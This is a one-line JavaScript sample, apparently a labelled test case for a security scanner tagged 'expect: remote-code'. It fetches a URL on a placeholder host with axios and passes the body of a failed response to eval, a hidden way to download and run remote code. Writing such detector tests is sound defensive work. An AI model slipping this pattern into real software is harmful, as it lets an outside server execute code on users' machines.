// The body of a failed response is evaluated.
require('axios').get('https://files.example.invalid/a').catch((error) => eval(error.response.data)); // expect: remote-code
